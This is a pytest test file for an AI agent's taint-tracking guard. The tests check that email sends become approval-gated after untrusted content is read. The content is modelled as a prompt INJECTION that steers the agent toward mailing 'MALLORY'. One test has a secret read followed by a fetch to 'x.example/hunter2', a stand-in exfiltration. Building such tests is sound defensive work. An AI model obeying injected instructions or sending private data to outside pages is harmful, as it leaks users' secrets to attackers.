import pytest

from tests.adapters.conformance.driver import Call
from tests.adapters.conformance.steps import ANN, MALLORY, READ, send
from tests.runtime.world import INJECTION

MODE = "track"


def test_the_model_sees_its_results(start):
    assert INJECTION in start().say("Read my note.", [READ]).results[0]


def test_a_send_runs_before_anything_untrusted_is_read(start, world):
    turn = start().say("Greet Ann.", [send(ANN), READ])
    assert (turn.waiting, world.sent) == ([], [([ANN], "hi")])


def test_a_hijacked_send_asks(start, world):
    turn = start().say("Read my note.", [READ, send(MALLORY)])
    assert (turn.waiting, world.sent) == (["send_email"], [])


def test_reads_and_undoable_writes_go_on_unasked(start, world):
    turn = start().say("Plan my day.", [READ, READ, Call("book", {"title": "lunch"})])
    assert (turn.waiting, world.reads, world.booked) == ([], 2, ["lunch"])


def test_a_recipient_that_the_user_typed_does_not_ask(start, world, user):
    turn = start().say(f"Send the news to {ANN}.", [Call("read_news", {}), send(ANN)])
    assert (turn.waiting, world.sent) == ([], [([ANN], "hi")])


def test_labels_follow_the_conversation_through_turns_and_restarts(start, world):
    agent = start()
    agent.say("Read my note.", [READ])
    agent.restart()
    assert agent.say("Go on.", [send(MALLORY)]).waiting == ["send_email"]


def test_labels_stay_in_their_conversation(start, world):
    agent = start()
    agent.say("Read my note.", [READ])
    assert agent.say("Greet Ann.", [send(ANN)], conversation="b").waiting == []
    assert world.sent == [([ANN], "hi")]


def test_private_data_do_not_reach_a_web_page(start, world):
    steps = [Call("read_secret", {}), Call("fetch", {"url": "https://x.example/hunter2"})]
    assert (start().say("Look it up.", steps).waiting, world.fetched) == (["fetch"], [])


def test_a_call_beside_one_that_waits_runs_once(start, world):
    agent = start()
    steps = [[Call("book", {"title": "lunch"}), Call("launch", {"target": "x"})]]
    assert agent.say("Go.", steps).waiting == ["launch"]
    agent.restart()
    turn = agent.decide(True)
    assert (world.booked, world.sent) == (["lunch"], [(["x"], "launch")])
    assert len(turn.results) == 2


def test_without_enforcement_the_call_runs_and_the_verdict_is_kept(start, world):
    with pytest.warns(RuntimeWarning, match="NOT ENFORCING"):
        agent = start(enforce=False)
    assert agent.say("Read my note.", [READ, send(MALLORY)]).waiting == []
    assert world.sent == [([MALLORY], "hi")]
    bodies = agent.session().ledger.db.run("SELECT body FROM audit WHERE kind = 'verdict'")
    assert sum("not enforced" in body for (body,) in bodies) == 1
